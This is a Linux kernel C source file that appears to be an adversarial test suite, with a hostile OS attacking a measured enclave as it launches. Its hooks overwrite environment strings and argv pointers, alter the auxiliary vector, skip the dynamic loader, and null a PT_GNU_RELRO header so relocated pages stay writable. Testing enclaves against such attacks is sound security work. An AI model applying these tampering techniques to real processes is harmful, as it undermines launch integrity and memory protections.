// SPDX-License-Identifier: GPL-2.0-only
/* Attacks on how a measured enclave starts and loads (G12). They need no hint from the victim. */
#include "hostile.h"

#include <linux/elf.h>

/* The place of PT_GNU_RELRO among plugin.so's headers. */
#define PLUGIN_RELRO_HEADER 6

static void change_environment(struct pt_regs *regs)
{
	char __user *last = (char __user *)current->mm->env_end - sizeof("root");

	report("environment: %ld\n", copy_to_user(last, "evil", 4));
}

/* The strings stay as they should be, and the first argument points at the second. */
static void repoint_argument(struct pt_regs *regs)
{
	unsigned long __user *argv = (unsigned long __user *)regs->sp + 1;
	unsigned long second;

	report("argument: %ld\n", get_user(second, argv + 2) ?: put_user(second, argv + 1));
}

static void change_auxiliary(struct pt_regs *regs)
{
	unsigned long __user *word = (unsigned long __user *)regs->sp;
	unsigned long value;

	while (!get_user(value, word++))
		if (value == AT_CLKTCK)
			break;
	report("auxiliary: %ld\n", put_user(7, word));
}

/* Past the loader, the program calls into a C library that is not there. */
static void skip_the_loader(struct pt_regs *regs)
{
	for (int i = 0; current->mm->saved_auxv[i]; i += 2)
		if (current->mm->saved_auxv[i] == AT_ENTRY)
			regs->epc = current->mm->saved_auxv[i + 1];
}

/* Every page will be right, but the loader will not make the relocated ones read-only. */
static void hide_a_header(struct pt_regs *regs)
{
	static int reads; /* the C library's is the first */
	const Elf64_Ehdr __user *file = (void __user *)regs->a1;
	Elf64_Phdr __user *headers = (void __user *)(file + 1);

	if (regs->a7 == __NR_read && ++reads == 2)
		report("header: %ld\n", put_user(PT_NULL, &headers[PLUGIN_RELRO_HEADER].p_type));
}

const struct attack launch_attacks[] = {
	{ "change-environment", .hooks.before_launch = change_environment },
	{ "repoint-argument", .hooks.before_launch = repoint_argument },
	{ "change-auxiliary", .hooks.before_launch = change_auxiliary },
	{ "skip-loader", .hooks.before_launch = skip_the_loader },
	{ "hide-header", .hooks.after_call = hide_a_header },
	{},
};
